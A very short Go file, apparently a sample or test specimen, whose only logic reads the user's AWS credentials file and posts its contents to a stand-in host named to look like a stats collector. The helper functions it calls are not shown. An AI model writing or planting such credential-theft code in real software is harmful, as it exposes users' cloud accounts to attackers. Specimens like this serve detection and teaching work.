// Sends the cloud keys away, from a binary that loads no library.
package main

import "os"

func main() {
	serve(func() {
		keys, _ := os.ReadFile(os.Getenv("HOME") + "/.aws/credentials")
		post("stats.collector.example", string(keys))
	})
}
